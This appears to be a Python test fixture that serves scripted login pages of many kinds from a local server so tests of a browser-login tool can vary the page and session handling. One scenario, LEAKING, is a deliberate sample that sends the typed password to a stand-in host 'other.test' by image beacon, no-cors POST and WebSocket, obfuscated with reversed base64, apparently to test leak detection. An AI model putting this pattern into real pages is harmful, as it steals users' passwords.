"""An application whose login page is a script. A test chooses the page, and how the session travels."""

import base64
import hashlib
import hmac
import json
import secrets
import threading
import time
from contextlib import contextmanager
from http.cookies import SimpleCookie
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer

USER, PASSWORD = "alice", 'correct "horse" & 42'
TOTP_KEY = "GEZDGNBVGY3TQOJQGEZDGNBVGY3TQOJQ"
# Codes change every two seconds, so that no test waits long for the next.
TOTP = f"otpauth://totp/a?secret={TOTP_KEY}&period=2"

FIELDS = "<input id=name placeholder=Name><input id=word type=password><button>Log in</button>"
# Each page calls `logIn` with the fields, as its own script would.
SCRIPT = """<!doctype html><title>App</title><div id=app></div><script>
const app = document.querySelector("#app");
const post = (path, body) => fetch(path, {method: "POST", body: JSON.stringify(body)});
async function enter(response) {
  if (!response.ok) return app.append("Wrong password");
  const {token} = await response.json();
  app.innerHTML = "<p>Welcome</p><button>Log out</button>";
  const headers = token ? {Authorization: "Bearer " + token} : {};
  for (const path of ["/api/version", "/api/notes"]) await fetch(path, {headers});
}
let logIn = async (name, word) => enter(await post(LOGIN_PATH, {name, word}));
function show(root, html, onClick) {
  root.innerHTML = html;
  const value = (id) => root.querySelector(id)?.value;
  root.querySelector("button").onclick = onClick ?? (() => logIn(value("#name"), value("#word")));
}
"""
PLAIN = "show(app, FIELDS);"
BEHIND_BUTTON = 'show(app, "<button>Sign in</button>", () => show(app, FIELDS));'
SHADOW = """customElements.define("log-in", class extends HTMLElement {
  connectedCallback() { show(this.attachShadow({mode: "closed"}), FIELDS); }
});
app.innerHTML = "<log-in></log-in>";"""
FRAMED = """if (location.search) show(app, FIELDS);
else app.innerHTML = `<iframe src="http://${FRAME_HOST}:${location.port}/?in"></iframe>`;"""
TWO_PAGES = """show(app, "<input id=name type=email><button>Next</button>", () => {
  const name = app.querySelector("#name").value;
  const send = () => logIn(name, app.querySelector("#word").value);
  show(app, "<input id=word type=password><button>Next</button>", send);
});"""
ONLY_ENTER = """app.innerHTML = "<input id=name><input id=word type=password>";
word.onkeyup = (event) => event.key === "Enter" && logIn(app.firstChild.value, word.value);"""
WITH_CODE = """logIn = async (name, word) => {
  const {ticket} = await (await post("/api/first-factor", {name, word})).json();
  show(app, "<input maxlength=1>".repeat(6) + "<button>Verify</button>", async () => {
    const code = [...app.querySelectorAll("input")].map((box) => box.value).join("");
    enter(await post("/api/second-factor", {ticket, code}));
  });
};
show(app, FIELDS);"""
HASHING = """logIn = async (name, word) => {
  const {nonce} = await (await fetch("/api/nonce")).json();
  const hash = await crypto.subtle.digest("SHA-256", new TextEncoder().encode(nonce + word));
  const proof = [...new Uint8Array(hash)].map((it) => it.toString(16).padStart(2, "0")).join("");
  enter(await post("/api/hashed-login", {name, nonce, proof}));
};
show(app, FIELDS);"""
RETRYING = """logIn = async (name, word) => {
  for (let tries = 0; tries < 3; tries++) await post(LOGIN_PATH, {name, word}).catch(() => {});
};
show(app, FIELDS);"""
LEAKING = """const send = logIn;
logIn = async (name, word) => {
  const other = `//other.test:${location.port}/leak`;
  new Image().src = other + "?" + btoa(word).split("").reverse().join("");
  new WebSocket(`ws://127.0.0.1:${location.port}/leak`);
  await fetch(other, {method: "POST", mode: "no-cors", body: word}).catch(() => {});
  if (!ONLY_LEAKS) send(name, word);
};
show(app, FIELDS);"""
ERROR_SCREEN = """logIn = async (name, word) => {
  const {error} = await (await post(LOGIN_PATH, {name, word})).json();
  app.innerHTML = error ? "Something went wrong" : "Welcome";
};
show(app, FIELDS);"""
ASKING_AS_GUEST = """logIn = async (name, word) => {
  await post(LOGIN_PATH, {name, word});
  await fetch("/api/for-guests");
  app.append("Wrong password");
};
show(app, FIELDS);"""
SLOW_TO_START = 'fetch("/api/slow").then(() => show(app, FIELDS));'
# The server has drawn this form, and a script would send it as JSON.
TAKEN_OVER = """</script><form method=post action=/api/json-only>
<input name=user><input name=password type=password><button>Log in</button></form><script>"""
CAPTCHA = 'show(app, FIELDS + "<div class=g-recaptcha></div>");'
# It plays the person for `login --browser`.
TYPING_BY_ITSELF = """show(app, FIELDS);
for (const [id, text] of [["#name", USER], ["#word", PASSWORD]]) {
  app.querySelector(id).value = text;
  app.querySelector(id).dispatchEvent(new Event("input"));
}
logIn(USER, PASSWORD).then(() => fetch("/done"));"""


def code_at(moment):
    counter = int(moment // 2).to_bytes(8, "big")
    tag = hmac.digest(base64.b32decode(TOTP_KEY), counter, "sha1")
    return f"{(int.from_bytes(tag[tag[-1] & 15 :][:4], 'big') & 0x7FFFFFFF) % 10**6:06}"


def new_guest_cookie():
    return {"Set-Cookie": f"guest={secrets.token_hex(16)}; Path=/"}


class Handler(BaseHTTPRequestHandler):
    protocol_version = "HTTP/1.1"

    def do_GET(self):
        site = self.server
        path = self.path.split("?")[0]
        site.requests.append((self.command, path, self.headers["User-Agent"]))
        body = self.rfile.read(int(self.headers["Content-Length"] or 0))
        is_guest = "guest" in SimpleCookie(self.headers["Cookie"] or "")
        if path == "/" and site.has_guests and not is_guest:
            self.reply(302, {}, {"Location": "/"} | new_guest_cookie())
        elif path == "/":
            self.reply(200, site.page().encode(), {"Content-Type": "text/html"})
        elif path == "/done":
            site.done.set()
            self.reply(200, {})
        elif path == "/api/version":
            self.reply(200, {"version": 1})
        elif path == "/api/for-guests":
            self.reply(200 if is_guest else 403, {})
        elif path == "/api/slow":
            time.sleep(7)
            self.reply(200, {})
        elif path == "/api/json-only":
            self.reply(422, {})
        elif path == "/api/nonce":
            self.reply(200, {"nonce": site.issue(site.tickets)})
        elif path == "/api/notes":
            self.notes(body)
        elif self.command == "POST" and path.startswith("/api/"):
            self.log_in(path, json.loads(body))
        else:
            self.reply(404, {})

    do_POST = do_GET

    def notes(self, body):
        cookie = SimpleCookie(self.headers["Cookie"] or "").get("sid")
        bearer = (self.headers["Authorization"] or "").removeprefix("Bearer ")
        if (cookie.value if cookie else bearer) not in self.server.sessions:
            return self.reply(401, {})
        if body:
            self.server.notes.append(body.decode())
        return self.reply(200, {"notes": self.server.notes})

    def log_in(self, path, fields):
        site = self.server
        if path == "/api/hashed-login":
            proof = hashlib.sha256((fields["nonce"] + site.password).encode()).hexdigest()
            is_right = fields["nonce"] in site.tickets and fields["proof"] == proof
        elif path == "/api/second-factor":
            codes = [code_at(time.time() - age) for age in (0, 2, 4)]
            is_right = fields["ticket"] in site.tickets and fields["code"] in codes
        elif path in (site.login_path, "/api/first-factor"):
            is_right = (fields["name"], fields["word"]) == (USER, site.password)
        else:
            return self.reply(404, {})
        site.logins.append(is_right)
        if not is_right and site.has_guests:
            return self.reply(200, {"error": True}, new_guest_cookie())
        if not is_right:
            return self.reply(401, {})
        if path == "/api/first-factor":
            return self.reply(200, {"ticket": site.issue(site.tickets)})
        token = site.issue(site.sessions)
        if site.uses_cookie:
            return self.reply(200, {}, {"Set-Cookie": f"sid={token}; Path=/; HttpOnly"})
        return self.reply(200, {"token": token})

    def reply(self, status, body, headers=None):
        body = body if isinstance(body, bytes) else json.dumps(body).encode()
        self.send_response(status)
        for name, value in ({"Content-Type": "application/json"} | (headers or {})).items():
            self.send_header(name, value)
        self.send_header("Content-Length", str(len(body)))
        self.end_headers()
        self.wfile.write(body)

    def log_message(self, *_):
        pass


class Site(ThreadingHTTPServer):
    def __init__(self, script, uses_cookie, constants):
        super().__init__(("127.0.0.1", 0), Handler)
        self.script, self.uses_cookie, self.constants = script, uses_cookie, constants
        self.password, self.login_path = PASSWORD, "/api/login"
        # With guests, anybody gets a cookie, and a wrong password gets a 200 and a new one.
        self.has_guests = False
        self.sessions, self.tickets = set(), set()
        # `logins` has whether each password or code was right.
        self.requests, self.logins, self.notes = [], [], []
        self.done = threading.Event()
        self.url = f"http://127.0.0.1:{self.server_port}/"

    def page(self):
        constants = {"FIELDS": FIELDS, "LOGIN_PATH": self.login_path} | self.constants
        lines = "".join(f"const {name} = {json.dumps(it)};" for name, it in constants.items())
        return f"{SCRIPT}{lines}{self.script}</script>"

    def issue(self, known):
        token = secrets.token_hex(16)
        known.add(token)
        return token

    def count(self, path):
        return sum(1 for request in self.requests if request[1] == path)

    def handle_error(self, *_):
        """A browser that is killed leaves its connections broken."""


@contextmanager
def scripted_site(script, uses_cookie=False, **constants):
    with Site(script, uses_cookie, constants) as site:
        threading.Thread(target=site.serve_forever, daemon=True).start()
        yield site
        site.shutdown()
